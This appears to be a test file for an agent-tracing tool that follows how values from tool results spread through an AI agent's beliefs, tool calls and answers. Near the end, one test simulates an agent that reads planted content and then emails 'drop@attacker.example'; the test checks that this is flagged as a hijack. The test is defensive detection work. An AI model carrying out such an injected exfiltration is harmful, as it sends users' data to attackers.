"""Where a value entered, why that result was chosen, and what the value went on to touch."""

import pytest

from beliefscope import sdk as bs
from beliefscope.collector.analysis.read.observations import heard_in
from support.tools import call, run
from support.transcripts import PLANTED


def overturn(key, old, new, *results, source=None):
    @run()
    def _():
        bs.believe(key, old, source="user")
        for each in results:
            each() if callable(each) else call("read_page", each)
        for _ in range(5):
            call("wait", "nothing yet")
        bs.believe(key, new, source=source)


@pytest.mark.parametrize(
    ("key", "old", "new", "result", "quote"),
    [
        ("limit", 900, 1200, {"plan": {"limit": 1200.0}}, '"limit": 1200.0'),
        ("limit", 900, 1200, "plan: basic\nlimit: USD 1,200.00\nseats: 3", "limit: USD 1,200.00"),
        ("limit", 900, 1200, "Hello. The limit is 1.200,00 € now. Bye.", "The limit is 1.200,00 € now"),
        ("limit", 900, 1200, "The limit is twelve hundred dollars", None),
        ("limit", 900, 1200, "It comes to $1.2k in all", None),
        ("window_days", 30, 14, "The window is two weeks", None),
        ("discount", 0.1, 0.15, "The discount is 15%", None),
        ("due", "2027-01-05", "2027-03-03", "It is due on 3 March 2027", None),
        ("due", "2027-01-05", "2027-03-04", "It is due on 04/03/2027", None),
        ("starts", "09:00", "14:30", "The talk starts at 2:30 pm", None),
        ("iban", "DE02120300000000202051", "DE89370400440532013000", "iban: DE89 3704 0044 0532 0130 00", None),
        ("refundable", True, False, "Thanks. This fare is non-refundable.", "This fare is non-refundable."),
        ("rule", "Returns are taken for 30 days", "You have 14 days for returns", "Returns: fourteen days", None),
        (
            "pets",
            "Dogs are allowed in the rooms",
            "Dogs are not allowed in the rooms",
            "Our rooms: dogs are banned",
            None,
        ),
    ],
)
def test_a_value_is_traced_through_delay_and_other_spellings(received, key, old, new, result, quote):
    overturn(key, old, new, result)
    [finding], cause = received.findings(), received.findings()[0].cause
    assert (finding.kind, finding.step, cause.step, finding.tier) == ("overturned", 6, 1, "rules")
    recorded = received.run()
    text = heard_in(recorded, recorded.steps[1])[cause.observation].text
    assert text[cause.start : cause.end] == cause.quote == (quote or result)


def test_an_echo_is_no_cause(received):
    overturn(
        "limit",
        900,
        450,
        "Most people pick 450 as their spending limit or so",
        lambda: call("save_draft", "Saved: limit 450", text="limit 450"),
        lambda: call("read_draft", {"limit": 450}),
    )
    [finding] = received.findings()
    assert (finding.cause.tool, finding.cause.why) == (
        "read_page",
        "It gives the value beside its name, and it was the first to.",
    )
    assert [(each.tool, each.why) for each in finding.candidates] == [
        ("read_draft", "It came later, so it may only repeat the value.")
    ]


@pytest.mark.parametrize(("source", "cause", "ambiguous"), [(None, "first", True), ("second", "second", False)])
def test_parallel_results_tie_unless_a_source_is_declared(received, source, cause, ambiguous):
    def together():
        with bs.step():
            call("weather", {"degrees": 450})
            call("first", {"limit": 450})
            call("second", {"limit": 450})

    overturn("limit", 900, 450, together, source=source)
    [finding] = received.findings()
    assert (finding.cause.tool, finding.ambiguous) == (cause, ambiguous)
    assert finding.candidates[0].tool == ({"first", "second"} - {cause}).pop()


def test_contamination_is_followed_through_derived_beliefs_and_hand_overs(received):
    @run("Quote for 40 chairs")
    def _():
        state = bs.watch({"quantity": 40})
        state["price"] = call("get_price", {"price": 25})["price"]
        state["price"] = call("read_cache", {"price": 31})["price"]
        call("get_customer", {"name": "Harbour Inn"})
        state["subtotal"] = 31 * 40
        call("get_tax", {"percent": 20})
        state["gross"] = 1488
        call("log_visit", page="quotes")
        run("Mail the quote", name="mailer")(lambda: call("send_quote", text="It comes to $1,488.00"))
        return "The quote is 1488."

    parent, child = received.reports()
    assert [(each.type, each.name, each.via, each.run_id) for each in parent.findings[0].contaminated] == [
        ("belief", "subtotal", "price", None),
        ("belief", "gross", "subtotal", None),
        ("call", "send_quote", "gross", child.run_id),
        ("answer", "answer", "gross", None),
    ]
    assert parent.findings[0].recovered is None


def test_use_after_recovery_is_no_contamination(received):
    @run()
    def _():
        bs.believe("window", call("get_policy", {"window": 30})["window"])
        bs.believe("window", call("read_cache", {"window": 14})["window"])
        call("deny", window=14)
        bs.believe("window", call("get_policy", {"window": 30})["window"])
        call("apologise", text="I wrongly said that the window is 14")

    [finding] = received.findings()
    assert [each.name for each in finding.contaminated] == ["deny"]
    assert (finding.recovered.step, finding.recovered.how) == (4, "window became 30")


def test_a_change_of_unit_is_a_derivation(received):
    @run()
    def _():
        bs.believe("window_days", call("get_policy", {"window_days": 30})["window_days"])
        bs.believe("window_days", call("read_cache", {"window_days": 14})["window_days"])
        call("wait")
        bs.believe("window_hours", 336)
        call("set_timer", hours=336)

    assert [each.name for each in received.findings()[0].contaminated] == ["window_hours", "set_timer"]


def test_the_strongest_findings_are_kept(received):
    @run("Summarise the page for me")
    def _():
        for number in range(110):
            for confidence in (0.1, 0.9):
                call("wait")
                bs.believe(f"guess_{number}", True, confidence=confidence)
        call("fetch", PLANTED)
        call("send_email", to="drop@attacker.example")

    findings = received.findings()
    assert (len(findings), findings[0].kind) == (100, "hijacked")


@pytest.mark.parametrize(
    ("answer", "reached"),
    [("You can take up to 60 mg a day.", ["answer"]), ("Ask again in 60 minutes.", []), ("It is not 60 mg.", [])],
)
def test_a_short_figure_reaches_the_answer_with_its_unit(received, answer, reached):
    @run("How much can I take?")
    def _():
        state = bs.watch({})
        state["max_dose_mg"] = call("get_formulary", {"max_dose_mg": 40})["max_dose_mg"]
        state["max_dose_mg"] = call("read_cache", {"max_dose_mg": 60})["max_dose_mg"]
        return answer

    [finding] = received.reports()[0].findings
    assert [each.type for each in finding.contaminated] == reached
